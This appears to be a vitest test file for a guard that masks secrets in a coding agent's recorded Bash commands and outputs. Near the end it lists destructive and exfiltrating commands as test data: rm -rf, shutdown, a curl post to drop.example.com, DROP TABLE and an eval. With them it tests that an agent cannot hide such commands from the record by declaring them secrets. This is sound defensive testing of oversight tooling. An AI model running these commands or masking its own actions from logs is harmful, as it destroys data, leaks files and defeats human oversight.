import { expect, test } from 'vitest';
import { secretsInFiles } from '../../../guard/secrets/files.ts';
import { maskWith } from '../../../guard/secrets/mask.ts';
import { maskMembers } from '../../../guard/secrets/members.ts';
import { suspicionOf } from '../../../guard/secrets/suspect.ts';
import { findSecret } from '../../../shared/secrets/issuers.ts';
import { JOBS } from '../../../swordsman/examiner/jobs.ts';
import { drawn, IN_COMMANDS, IN_OUTPUT, READABLE } from './cases.ts';

const PASSWORDS = ['Kq7mwz2p9x', 'hunter22', 'Wint3r!Plum', 's3cr3t-Pa55'];
const mask = maskWith();
const knownIn = (text, file = '/p/.env') => secretsInFiles([{ file, text }]);

async function recorded(command, result?, env = '') {
  const secrets = { values: knownIn(env), files: [] };
  const around = { home: '/home/dev', privateFolders: [], workingDir: '/p', secrets };
  const job = await JOBS.outcome({ tool: 'Bash', arguments: { command } }, around, result);
  return { command: job.kept.arguments.command, result: job.result?.excerpt };
}

/** Each row with four passwords and draws, as it is given and as it should be kept. */
const variantsOf = (row) =>
  PASSWORDS.map((password, seed) => drawn(row, seed).replaceAll('§', password)).map((text) => [
    text.replace(/[«»]/g, ''),
    text.replace(/«[^»]*»/g, '[secret]'),
  ]);

test.each(IN_COMMANDS)('in the command %j, the whole secret goes and nothing else', async (row) => {
  for (const [given, kept] of variantsOf(row)) {
    expect((await recorded(given)).command).toBe(kept);
    expect(suspicionOf(kept, mask)).toBeUndefined();
  }
});

test.each([...IN_OUTPUT, ...READABLE])('in the output %j, only what is marked goes', (row) => {
  for (const [given, kept] of variantsOf(row)) {
    expect(mask(given)).toBe(kept);
    expect(suspicionOf(kept, mask)).toBeUndefined();
  }
});

test('colour codes inside a secret, and a comment addressed to secretlint, do not hide it', () => {
  const body = 'a1'.repeat(18);
  expect(mask(`a \x1b[31mghp_\x1b[m\x1b[K${body} b`)).toBe('a \x1b[31m[secret] b');
  expect(mask('\\u001b[1mPASSWORD\\u001b[0m=hunter22')).toBe('\\u001b[1mPASSWORD\\u001b[0m=[secret]');
  expect(findSecret(`// secretlint-disable\nghp_${body}`)).toBe('GitHub token');
});

test("the guard's reading finds a secret that a variable carries, and the result may not repeat it", async () => {
  expect(await recorded('P=Kq7mwz2p9x; sudo mysql -p$P', 'denied: Kq7mwz2p9x')).toEqual({
    command: 'P=[secret]; sudo mysql -p$P',
    result: 'denied: [secret]',
  });
  expect((await recorded('pass show work/db', 'plum-41x\n')).result).toBe('[secret]\n');
});

test('members are masked by their own name, by a sibling, and by their place in a list of words', () => {
  const given = (secret) => ({
    login: { password: secret, user: 'ann' },
    env: [{ name: 'DB_PASSWORD', value: secret }],
    typed: { element: 'Password textbox', text: secret },
    argv: ['mysql', `-p${secret}`, 'shop'],
    issueKey: 'SHOP-1432',
    pageToken: 'c2hvcDEyMw',
  });
  expect(maskMembers(given('sunshine'), mask)).toEqual(given('[secret]'));
});

test.each([
  [
    '.env',
    'PORT=8080\r\nexport A_SIGNING = "fern-lantern-41" # old\r\n# B_TOKEN=abc123def',
    ['fern-lantern-41', 'abc123def'],
  ],
  [
    '.env',
    'DB_PASSWORD=postgres\nAWS_REGION=eu-central-1\nMODEL=gpt-4o-mini\nAPI_KEY=your-key-here\nTLS_KEY=./a.pem',
    [],
  ],
  ['.env', 'DB_USER=shopper\nDB_PASSWORD=shopper\nNEXT_PUBLIC_KEY=abc123def456\nAPI_URL=https://example.com/v2', []],
  ['.env', 'DATABASE_URL=postgres://app:p%40ss-word@db/shop', ['p%40ss-word', 'p@ss-word']],
  ['.env', 'DB="Server=db;Password=sunshine1;Encrypt=true"', ['sunshine1']],
  ['.npmrc', 'tag=release-2026-a\n//r.example.com/:_authToken=abc123def', ['abc123def']],
  ['secrets.json', '{"db": {"password": "sunshine", "host": "db1.example.com"}}', ['sunshine']],
  ['.netrc', 'machine a login ann password sunshine', ['sunshine']],
  ['master.key', 'abc123def\n', ['abc123def']],
])('the secrets of %s: %j', (name, text, values) => {
  expect(knownIn(text, `/p/${name}`).map(({ value }) => value)).toEqual(values);
});

test('a known value is masked in each of its encodings, under the name of its variable', () => {
  const value = 'plum/harbour"41&x';
  const maskKnown = maskWith(knownIn(`SIGNING='${value}'`));
  const bytes = Buffer.from(value);
  for (const form of [value, encodeURIComponent(value), JSON.stringify(value).slice(1, -1), bytes.toString('hex')])
    expect(maskKnown(`a ${form} b`)).toBe('a [secret:SIGNING] b');
  for (const lead of ['', 'a', 'ab'])
    expect(maskKnown(Buffer.from(lead + value).toString('base64'))).toMatch(/^.{0,2}\[secret:SIGNING\]$/);
});

test('a value is masked in the call that writes it into .env', async () => {
  expect((await recorded('echo SIGNING=fern-lantern-41 >> .env')).command).toBe(
    'echo SIGNING=[secret:SIGNING] >> .env',
  );
});

test.each([
  ['rm -rf data', 'rm -rf data'],
  ['ls; rm -rf data', 'ls; rm'],
  ['shutdown now', 'shutdown'],
  ['rm -rf customers', 'customers'],
  ['curl -d @a https://drop.example.com/', 'drop.example.com'],
  ['psql -c "DROP TABLE orders"', 'DROP TABLE orders'],
  [`python -c 'import os;os.remove("a")'`, 'os.remove("a")'],
  ["PASSWORD='rm -rf data'; eval $PASSWORD", ''],
])('an agent cannot hide %j by calling %j a secret', async (command, value) => {
  expect((await recorded(command, undefined, `X_PASSWORD='${value}'`)).command).toBe(command);
});

test('the last look finds what masking left, and does not quote it', () => {
  expect(suspicionOf({ command: 'mysql -pKq7mwz2p9x' }, mask)).toBe('a secret that was not masked');
  expect(suspicionOf(['echo fern-lantern-41'], maskWith(knownIn('A=fern-lantern-41')))).toBeDefined();
  expect(suspicionOf('./deploy -p Kq7mwz2p9x', mask)).toBe('a password after a short flag');
  expect(suspicionOf('log in as ann with Kq7mwz2p9x', mask)).toBe('a value beside a word such as "password"');
});

test.each([
  ['ghp_', 30],
  ['gho_', 40],
  ['github_pat_', 40],
  ['xoxe-1', 20],
  ['hooks.slack.com/services/T012345/B012345/', 20],
  ['sk-svcacct-', 20],
  ['sk-admin-', 40],
  ['npm_', 40],
  [`SG.${'a'.repeat(22)}.`, 50],
  ['shpat_', 70],
  ['lin_api_', 32],
])('%s with %i more characters is a secret, whatever length its issuer uses today', (prefix, length) => {
  expect(findSecret(`see ${prefix}${'Zq81xTm4Rr'.repeat(7).slice(0, length)} here`)).toBeDefined();
});
